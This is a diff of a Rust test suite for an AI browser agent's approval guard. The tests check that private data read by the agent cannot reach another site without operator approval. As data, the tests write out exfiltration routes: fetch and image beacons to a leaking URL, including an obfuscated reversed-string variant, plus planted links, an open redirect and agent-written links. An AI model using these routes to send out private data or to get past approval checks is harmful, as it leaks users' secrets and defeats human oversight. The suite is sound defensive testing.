@@ -2,7 +2,7 @@
 
 use serde_json::json;
 
-use super::{Fooled, SECRET};
+use super::{AfterPrivateRead, SECRET};
 use crate::harness::{has, text};
 
 /// What is typed becomes a link, as in a comment's preview.
@@ -10,11 +10,11 @@ const PREVIEW: &str = "<input oninput='link.href = link.textContent = value'> <a
 
 #[tokio::test]
 async fn a_composed_address_asks_by_every_tool_and_in_every_part() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, private, other } = &fooled;
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, private, other } = &scene;
     server.allow(&["--session"], "http_request", json!({"url": private.url("/")})).await;
     let urls = [
-        fooled.leaking_url(),
+        scene.leaking_url(),
         other.url(&format!("/?{SECRET}")),
         other.url(&format!("/#{SECRET}")),
         other.url_on(&format!("{SECRET}.localhost"), "/"),
@@ -31,14 +31,14 @@ async fn a_composed_address_asks_by_every_tool_and_in_every_part() {
     assert_eq!(other.connections(), 0);
 
     client.go(&private.url(&format!("/search?q={SECRET}"))).await;
-    server.allow(&[], "navigate", json!({"url": fooled.leaking_url() + "/allowed"})).await;
+    server.allow(&[], "navigate", json!({"url": scene.leaking_url() + "/allowed"})).await;
     assert_eq!(other.hits(SECRET).len(), 1);
     server.asks("navigate", json!({"url": other.url("/again")})).await;
 }
 
 #[tokio::test]
 async fn a_front_page_and_a_copied_link_do_not_ask() {
-    let Fooled { client, private, other, .. } = &Fooled::start("").await;
+    let AfterPrivateRead { client, private, other, .. } = &AfterPrivateRead::start("").await;
     other.put("/", "<a href=/next?page=2>Next</a>");
     client.show(private, &format!("<a href='{}'>News</a>", other.url("/news?id=7"))).await;
     client.snapshot().await;
@@ -52,20 +52,20 @@ async fn a_front_page_and_a_copied_link_do_not_ask() {
 
 #[tokio::test]
 async fn the_operator_can_allow_a_pair_of_source_and_site_for_the_session() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, other, .. } = &fooled;
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, other, .. } = &scene;
     let request = server.allow(&["--session"], "navigate", json!({"url": other.url("/a")})).await;
-    assert_eq!(request["session_flow"], format!("data from {} to go to {}", fooled.private.pattern(), other.pattern()));
+    assert_eq!(request["session_flow"], format!("data from {} to go to {}", scene.private.pattern(), other.pattern()));
     client.go(&other.url("/b")).await;
     server.asks("navigate", json!({"url": other.url_on("127.0.0.1", "/b")})).await;
     client.plain("store_collections").await;
     server.asks("navigate", json!({"url": other.url("/c")})).await;
-    client.with("guichet-conversation", "another").go(&other.url("/d")).await;
+    client.in_conversation("another").go(&other.url("/d")).await;
 }
 
 #[tokio::test]
 async fn text_for_another_site_asks_whatever_was_allowed_there() {
-    let Fooled { server, client, other, .. } = &Fooled::start("").await;
+    let AfterPrivateRead { server, client, other, .. } = &AfterPrivateRead::start("").await;
     other.put("/", "<input autofocus> <button>Go</button>");
     client.go(&other.url("/")).await;
     server.allow(&["--site"], "click", json!({"selector": "input"})).await;
@@ -88,8 +88,8 @@ async fn text_for_another_site_asks_whatever_was_allowed_there() {
 
 #[tokio::test]
 async fn a_link_that_the_agent_wrote_and_read_back_asks() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, private, other } = &fooled;
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, private, other } = &scene;
     let link = |name: &str| other.url(&format!("/{SECRET}/{name}"));
     client.ok("write_file", json!({"path": "work/a.txt", "content": link("file")})).await;
     has(client.ok("read_file", json!({"path": "work/a.txt"})).await, link("file"));
@@ -109,41 +109,41 @@ async fn a_link_that_the_agent_wrote_and_read_back_asks() {
 
     has(client.ok("extract", json!({"selector": "p", "fields": {link("key"): "@id"}})).await, link("key"));
     server.asks("navigate", json!({"url": link("key")})).await;
-    fooled.assert_nothing_left();
+    scene.assert_nothing_left();
     client.go(&other.url("/from-the-user")).await;
 }
 
 #[tokio::test]
 async fn a_click_follows_the_pages_own_link_and_not_a_planted_one() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, private, other } = &fooled;
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, private, other } = &scene;
     client.show(private, &format!("<a href='{}'>News</a>", other.url("/news"))).await;
     server.allow(&["--site"], "click", json!({"selector": "a"})).await;
     assert_eq!(other.hits("/news").len(), 1);
 
     private.put("/", PREVIEW);
     client.go(&private.url("/")).await;
-    server.allow(&["--session"], "type_text", json!({"selector": "input", "text": fooled.leaking_url()})).await;
+    server.allow(&["--session"], "type_text", json!({"selector": "input", "text": scene.leaking_url()})).await;
     has(client.click("a").await, "could carry private data");
-    has(client.snapshot().await, fooled.leaking_url());
-    server.asks("navigate", json!({"url": fooled.leaking_url()})).await;
-    fooled.assert_nothing_left();
+    has(client.snapshot().await, scene.leaking_url());
+    server.asks("navigate", json!({"url": scene.leaking_url()})).await;
+    scene.assert_nothing_left();
 }
 
 #[tokio::test]
 async fn a_click_that_is_allowed_once_does_not_follow_a_planted_link_either() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, private, .. } = &fooled;
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, private, .. } = &scene;
     client.show(private, PREVIEW).await;
-    server.allow(&[], "type_text", json!({"selector": "input", "text": fooled.leaking_url()})).await;
+    server.allow(&[], "type_text", json!({"selector": "input", "text": scene.leaking_url()})).await;
     server.allow(&[], "click", json!({"selector": "a"})).await;
     has(client.plain("page_info").await, private.url("/page"));
-    fooled.assert_nothing_left();
+    scene.assert_nothing_left();
 }
 
 #[tokio::test]
 async fn an_application_that_loads_from_another_private_address_is_one_source() {
-    let Fooled { server, client, private, other } = &Fooled::start("").await;
+    let AfterPrivateRead { server, client, private, other } = &AfterPrivateRead::start("").await;
     client.show(private, &format!("<img src='{}'>", other.url("/logo"))).await;
     other.await_hit("/logo").await;
     client.go(&private.url("/search?q=a")).await;
@@ -152,13 +152,13 @@ async fn an_application_that_loads_from_another_private_address_is_one_source() 
 
 #[tokio::test]
 async fn code_that_a_session_answer_lets_into_a_page_sends_nothing_to_another_site() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, private, .. } = &fooled;
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, private, .. } = &scene;
     server.allow(&["--session"], "evaluate", json!({"expression": "1"})).await;
-    let named = json!({"expression": format!("fetch('{}')", fooled.leaking_url())});
+    let named = json!({"expression": format!("fetch('{}')", scene.leaking_url())});
     has(text(&server.asks("evaluate", named).await["reason"]), "would send text to");
 
-    let url = format!("{}.split('').reverse().join('')", json!(String::from_iter(fooled.leaking_url().chars().rev())));
+    let url = format!("{}.split('').reverse().join('')", json!(String::from_iter(scene.leaking_url().chars().rev())));
     let routes = [
         "await fetch(THERE, {mode: 'no-cors'}).catch(() => {})",
         "await new Promise((done) => Object.assign(new Image(), {onerror: done, src: THERE}))",
@@ -174,48 +174,48 @@ async fn code_that_a_session_answer_lets_into_a_page_sends_nothing_to_another_si
         client.evaluate(&route.replace("THERE", &url)).await;
     }
     client.evaluate("await fetch('/own')").await;
-    client.go(&fooled.other.url("/")).await;
+    client.go(&scene.other.url("/")).await;
     assert_eq!(private.hits("/own").len(), 1);
-    fooled.assert_nothing_left();
+    scene.assert_nothing_left();
 
-    let control = server.client().with("guichet-conversation", "another");
+    let control = server.client().in_conversation("another");
     control.go(&private.url("/")).await;
     let code = json!({"expression": routes[0].replace("THERE", &url)});
     has(control.error("evaluate", code.clone()).await, "pending");
-    server.succeeds(&["approvals", "allow", text(&server.request(false).await["id"])]).await;
+    server.allow_pending(&[]).await;
     control.ok("evaluate", code).await;
-    assert_eq!(fooled.other.hits(SECRET).len(), 1);
+    assert_eq!(scene.other.hits(SECRET).len(), 1);
 }
 
 #[tokio::test]
 async fn a_page_loads_its_own_images_and_not_one_that_the_agent_planted() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, private, other } = &fooled;
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, private, other } = &scene;
     let own = other.url_on("127.0.0.1", "/logo");
     let preview = format!("<input oninput='a.src = value; b.src = \"{own}\"'> <img id=a> <img id=b>");
     client.show(private, &preview).await;
-    server.allow(&[], "type_text", json!({"selector": "input", "text": fooled.leaking_url()})).await;
+    server.allow(&[], "type_text", json!({"selector": "input", "text": scene.leaking_url()})).await;
     other.await_hit("/logo").await;
-    fooled.assert_nothing_left();
+    scene.assert_nothing_left();
 }
 
 #[tokio::test]
 async fn an_open_redirect_takes_nothing_to_another_site() {
-    let fooled = Fooled::start("").await;
-    let Fooled { server, client, private, other } = &fooled;
-    let bounce = json!({"url": private.url(&format!("/redirect?to={}", fooled.leaking_url()))});
+    let scene = AfterPrivateRead::start("").await;
+    let AfterPrivateRead { server, client, private, other } = &scene;
+    let bounce = json!({"url": private.url(&format!("/redirect?to={}", scene.leaking_url()))});
     has(client.error("navigate", bounce.clone()).await, "could carry private data");
     server.allow(&["--session"], "http_request", json!({"url": private.url("/")})).await;
     has(client.error("http_request", bounce).await, "Private data could go with it");
-    fooled.assert_nothing_left();
+    scene.assert_nothing_left();
     client.go(&private.url(&format!("/redirect?to={}", other.url("/")))).await;
     other.await_hit("/").await;
 }
 
 #[tokio::test]
 async fn an_allow_rule_lifts_the_guard_for_the_calls_that_it_matches() {
-    let fooled = Fooled::start("[[rules]]\ntool = 'navigate'\ndecision = 'allow'").await;
-    fooled.server.asks("tab_open", json!({"url": fooled.leaking_url()})).await;
-    fooled.client.go(&fooled.leaking_url()).await;
-    assert_eq!(fooled.other.hits(SECRET).len(), 1);
+    let scene = AfterPrivateRead::start("[[rules]]\ntool = 'navigate'\ndecision = 'allow'").await;
+    scene.server.asks("tab_open", json!({"url": scene.leaking_url()})).await;
+    scene.client.go(&scene.leaking_url()).await;
+    assert_eq!(scene.other.hits(SECRET).len(), 1);
 }
